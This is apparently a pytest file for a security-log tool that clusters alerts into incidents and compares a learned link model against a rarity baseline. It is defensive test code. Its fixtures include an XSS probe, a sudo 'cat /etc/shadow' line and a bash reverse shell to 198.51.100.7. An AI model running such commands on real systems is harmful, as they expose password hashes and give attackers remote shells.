"""A site where addresses change hands every few hours, which the rarity weights cannot know."""

import json
from pathlib import Path

import pytest

from tests.logs import INJECTION, guesses, request, sudo
from tests.services import needing_torch

needing_torch()

HOUR = 3600


def visits(numbers):
    for number in numbers:
        address, start = f"203.0.{number}.9", 60 * number
        first = [
            request(INJECTION, start, 403, address),
            request("/?q=<script>alert(1)</script>", start + 30, 403, address),
        ]
        later = guesses(30, start + (5 + number % 4) * HOUR, address=address)
        for name, lines in (("first", first), ("later", later)):
            yield from ({"message": line, "incident": f"{name} {number}"} for line in lines)


def written(name, rows):
    Path(name).write_text("\n".join(map(json.dumps, rows)))
    return name


def test_it_learns_which_links_hold_and_leaves_kinds_it_never_saw_alone(cli, scan):
    cli("train", written("known.json", visits(range(8))), "--model", "graph", "--out", "links")
    new = list(visits([21, 22]))
    insider = [sudo("cat /etc/shadow"), sudo("bash -i >& /dev/tcp/198.51.100.7/80 0>&1", HOUR // 2)]

    def sizes(*options):
        found = scan([*new, *insider], "--no-llm", *options).incidents
        return sorted(len(incident["logwarden"]["alert_ids"]) for incident in found)

    assert sizes() == [2, 3, 3]
    assert sizes("--model-dir", "links") == [1, 1, 2, 2, 2]

    output = cli(
        "evaluate", written("new.json", new), "--model-dir", "links", "--out", "out"
    ).output
    models = json.loads(Path("out/metrics.json").read_bytes())["models"]
    assert (models["links"]["f1"], models["rarity"]["f1"]) == (1, 0.5)
    assert "12 pairs, 4 within an incident" in output


@pytest.mark.parametrize(
    ("change", "message"),
    [
        ({"incident": ""}, "no column incident"),
        ({"incident": "all"}, "only one of the two"),
        ({"message": "all is well"}, "No alert of a labelled incident"),
    ],
)
def test_files_without_both_kinds_of_pair_are_refused(cli, change, message):
    name = written("in.json", (row | change for row in visits(range(2))))

    assert message in cli("train", name, "--model", "graph", "--out", "links", status=1).output
